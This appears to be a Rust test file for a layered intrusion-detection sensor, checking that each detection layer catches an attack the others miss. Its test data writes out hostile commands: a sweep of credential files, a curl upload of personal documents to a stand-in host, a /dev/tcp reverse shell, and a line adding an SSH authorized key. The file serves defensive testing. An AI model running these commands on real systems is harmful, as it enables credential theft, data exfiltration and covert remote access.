//! Each layer catches something that the others miss.

use super::play_amid_routine;
use crate::support::Sandbox;

/// Whether the steps alert with these layers off, for each list of layers.
fn alerts_without<const N: usize>(steps: &[&str], off: [&[&str]; N]) -> [bool; N] {
    let mut sandbox = Sandbox::new();
    let trace = play_amid_routine(&sandbox, steps).trace;
    sandbox.state = sandbox.path("learned");
    sandbox.learn_routine();
    off.map(|layers| {
        sandbox.start_from(&sandbox.path("learned"));
        let settings: String =
            layers.iter().map(|layer| format!("layers.{layer} = false\n")).collect();
        let mut replay = sandbox.sensor("replay");
        !sandbox
            .replay(replay.args(["--config", &sandbox.configure(&settings)]), &[&trace])
            .alerts
            .is_empty()
    })
}

#[test]
fn only_srm_adds_up_a_sweep() {
    let steps = ["cat ~/.pgpass", "cat ~/.npmrc", "cat ~/.kube/config"];
    assert_eq!(alerts_without(&steps, [&["srm"], &["flow", "floors"]]), [false, true]);
}

#[test]
fn only_flow_checks_follow_personal_files_out() {
    let steps = ["cat ~/Documents/box0/* > pack", "curl -sT pack http://stranger.test/"];
    assert_eq!(alerts_without(&steps, [&["flow"], &["srm", "floors"]]), [false, true]);
}

#[test]
fn only_floors_know_a_shell_on_a_socket() {
    let steps = ["sh -c true <> /dev/tcp/stranger.test/443 >&0"];
    assert_eq!(alerts_without(&steps, [&["floors"], &["srm", "flow"]]), [false, true]);
}

#[test]
fn the_learned_layers_catch_a_login_key_without_its_floor() {
    assert_eq!(alerts_without(&["echo key >> ~/.ssh/authorized_keys"], [&["floors"]]), [true]);
}
